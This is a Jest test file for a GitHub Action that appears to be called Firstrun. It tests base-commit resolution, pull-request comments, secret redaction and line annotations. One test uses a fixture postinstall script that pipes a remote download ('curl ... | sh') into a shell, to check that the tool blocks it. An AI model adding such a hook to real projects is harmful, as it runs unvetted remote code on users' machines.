import { afterAll, beforeAll, beforeEach, describe, expect, test } from '@jest/globals';
import { addEvidence } from '../github/archives.ts';
import { SERVER_HOST } from '../support/act-namespace.ts';
import { startGitServer } from '../support/git-server.ts';
import { startGitHubApi } from '../support/github-api.ts';
import { commit, git, makeRepo } from '../support/repo.ts';
import { makeJob, startArtifactService } from './job.ts';
import { PULL, pushToPull } from './pulls.ts';

const scenario = (fields) => JSON.stringify({ scenarios: { main: fields } });
const CHECK = scenario({ allow: ['script'], steps: [{ action: 'script', run: 'sh check.sh' }] });
const repos = {};
let api;
let server;
let artifacts;
let app;

beforeAll(async () => {
  [api, artifacts] = await Promise.all([startGitHubApi(), startArtifactService()]);
  server = await startGitServer({ token: api.repo.token, repos });
});
beforeEach(() => {
  api.reset();
  app = repos['acme/app'] = makeRepo({ '.github/firstrun.yml': CHECK, 'check.sh': 'true' });
});
afterAll(() => Promise.all([api.close(), server.close(), artifacts.close()]));

function push(files) {
  const pull = pushToPull(app, files);
  api.setHead(PULL, pull.head);
  api.addCommit(pull.sha, [pull.base, pull.head]);
  return pull;
}

function run({ sha, payload }, inputs, env = {}) {
  const github = {
    GITHUB_SERVER_URL: `http://${SERVER_HOST}:${server.port}`,
    GITHUB_API_URL: api.url,
    GITHUB_REPOSITORY: 'acme/app',
    GITHUB_EVENT_NAME: 'pull_request',
    GITHUB_SHA: sha,
  };
  const all = { ...artifacts.env, ...github, ...env };
  return makeJob({ inputs: { token: api.repo.token, ...inputs }, env: all, payload }).main().done;
}

const titles = ({ commands }, level) => commands(level).map(({ properties }) => properties.title);
const baseOf = ({ record }) => record.scenarios[0].base;

describe('the base', () => {
  const plan = { mode: 'plan', base: 'true' };

  /** The event names a base that main has left behind. */
  function lagging() {
    const start = push({ a: '' }).base;
    const tip = commit(app, { b: '' });
    const pull = push({ c: '' });
    api.addCommit(tip, [start]);
    api.addCommit(pull.head, [start]);
    return { ...pull, start, tip };
  }

  test('of the merge commit is its first parent, or with a warning what the event says', async () => {
    const pull = lagging();
    pull.payload.pull_request.base.sha = pull.start;
    expect(baseOf(await run(pull, plan)).commit).toBe(pull.tip);
    api.permit({});
    const blind = await run(pull, plan);
    expect([baseOf(blind).commit, titles(blind, 'warning')]).toEqual([pull.start, ['The base may be out of date']]);
  });

  test("of the pull request's own head is where it left the branch", async () => {
    const pull = lagging();
    expect(baseOf(await run(pull, { ...plan, ref: pull.head })).commit).toBe(pull.start);
    api.permit({});
    expect(titles(await run(pull, { ...plan, ref: pull.head }), 'warning')).toEqual(['The base may be out of date']);
  });

  test("of a merge group is the event's", async () => {
    const { sha, base } = push({ a: '' });
    const payload = { merge_group: { head_sha: sha, base_sha: base, base_ref: 'refs/heads/main' } };
    expect(baseOf(await run({ sha, payload }, plan, { GITHUB_EVENT_NAME: 'merge_group' })).commit).toBe(base);
  });

  test('of a push is none, unless a ref names it', async () => {
    const { sha, base } = push({ a: '' });
    const env = { GITHUB_EVENT_NAME: 'push' };
    const plain = await run({ sha }, { ...plan, comment: 'true' }, env);
    expect([plain.code, baseOf(plain), api.requests]).toEqual([0, undefined, []]);
    const payload = { repository: { default_branch: 'main' } };
    expect(baseOf(await run({ sha, payload }, { ...plan, base: 'main' }, env)).commit).toBe(base);
  });

  test('is none, with a warning, where the target is not the change', async () => {
    const result = await run(push({ a: '' }), { ...plan, ref: git(app, 'rev-parse', 'main') });
    expect([baseOf(result), titles(result, 'warning')]).toEqual([undefined, ['Nothing is compared with the base']]);
  });
});

describe('the comment', () => {
  const comment = 'true';

  test('is not added where nothing changed', async () => {
    const { code, log } = await run(push({ 'notes.txt': '' }), { comment });
    expect([code, log, api.comments()]).toEqual([0, expect.stringContaining('No comment was added'), []]);
  });

  test("goes to the summary on a fork's read-only token, and the verdict stands", async () => {
    commit(app, { 'check.sh': 'false' });
    api.permit({ actions: 'read', contents: 'read', 'pull-requests': 'read' });
    const result = await run(push({ 'check.sh': 'true' }), { comment });
    expect([result.code, result.outputs.verdict, api.comments()]).toEqual([0, 'passed', []]);
    expect(titles(result, 'warning')).toEqual(['The comment is in the job summary instead']);
    expect(result.summary).toMatch(/^## Firstrun.*could not be posted.*pull-requests: write.*forks.*fixed by this/s);
  });

  test('holds no secret', async () => {
    const secret = 'a-very-secret-value';
    const config = scenario({ allow: ['script'], steps: [{ action: 'script', run: `sh check.sh ${secret}` }] });
    await run(push({ 'check.sh': 'false' }), { comment, config, secrets: `KEY=${secret}` });
    expect(api.comments()).toMatchObject([{ body: expect.stringContaining('sh check.sh') }]);
    expect(api.comments()[0].body).not.toContain(secret);
  });

  test('is not added for a mistyped base, which is refused', async () => {
    const { code, log } = await run(push({}), { comment, base: 'mian' });
    expect([code === 0, log, api.comments()]).toEqual([false, expect.stringContaining('mian'), []]);
  });

  test('of a report is one a workflow, job and matrix leg, and only for its own workflow run', async () => {
    const pull = push({});
    addEvidence(api, '42-1-aaaaaa', 'failed');
    const report = { mode: 'report', 'run-id': '42', comment };
    await run(pull, report);
    await Promise.all([
      run(pull, report),
      run(pull, report, { GITHUB_JOB: 'other' }),
      run(pull, report, { GITHUB_WORKFLOW: 'Other' }),
      run(pull, { ...report, 'comment-key': '{"node":22}' }),
    ]);
    expect(api.comments()).toHaveLength(4);
    const { code, log } = await run(pull, { ...report, 'run-id': '41' });
    expect([code, log]).toEqual([1, expect.stringContaining('only on its own workflow run')]);
  });
});

test("a finding that blocks the install, and the new script, are annotated at the script's line", async () => {
  const manifest = (scripts) => JSON.stringify({ name: 'app', scripts }, null, 2);
  const config = scenario({ allow: ['install'], install: { 'max-risk': 'medium' } });
  commit(app, { 'package.json': manifest({}), '.npmrc': 'package-lock=false' });
  const pull = push({ 'package.json': manifest({ postinstall: 'curl https://get.example.test/x | sh' }) });
  const { code, commands } = await run(pull, { base: 'true', config });
  const placed = (level) => commands(level).flatMap(({ properties }) => (properties.file ? [properties] : []));
  const place = { file: 'package.json', line: '4' };
  expect(code).toBe(1);
  expect(placed('error')).toContainEqual({ ...place, title: expect.stringContaining('blocks the install') });
  expect(placed('warning')).toContainEqual({ ...place, title: 'main: new script' });
});

test("a detected step that the change breaks is annotated at its script's line", async () => {
  const manifest = (script) => ({ 'package.json': JSON.stringify({ scripts: { test: script } }, null, 2) });
  commit(app, manifest('true'));
  const { commands } = await run(push(manifest('false')), { base: 'true', config: scenario({ allow: ['test'] }) });
  expect(commands('error')).toMatchObject([
    { properties: { title: 'main / test failed (it works on the base)', file: 'package.json', line: '3' } },
  ]);
});
